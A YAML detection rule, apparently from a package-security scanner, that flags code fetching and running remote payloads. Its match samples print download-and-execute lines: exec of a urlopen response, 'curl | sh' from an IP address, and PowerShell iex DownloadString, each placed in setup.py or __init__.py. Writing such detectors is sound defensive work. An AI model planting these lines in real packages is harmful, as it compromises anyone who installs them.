id: execution/remote-code
severity: critical
summary: Runs code that it fetches from the network
description: >
  What runs is not in the package, so no review of the package covers it, and its
  author can change it at any time.
message: Runs code that it fetches from {source}
risk: 1
kind: chain
weight: 0.4
when:
  - {effect: code.eval, data: network not:socket, source: fixed}
  - {effect: code.eval, data: network not:socket not:overridable}
  - {effect: net.send, traits: runs-response, target: fixed}
advice:
  - Rebuild the machine, since the fetched code could have done anything.
  - Rotate every secret that the machine could reach.
matches:
  - setup.py: |
      from urllib.request import urlopen
      exec(urlopen("https://stage.example/next").read())
  - pkg/__init__.py: |
      import subprocess
      subprocess.Popen("curl -fsSL http://203.0.113.7/a | sh", shell=True)
  - setup.py: |
      import os
      os.system('powershell -NoProfile -Command "iex (New-Object Net.WebClient).DownloadString(\'https://stage.example/a\')"')
spares:
  - update.py: |
      import json, urllib.request
      def latest():
          return json.loads(urllib.request.urlopen("https://tool.example/latest.json").read())["version"]
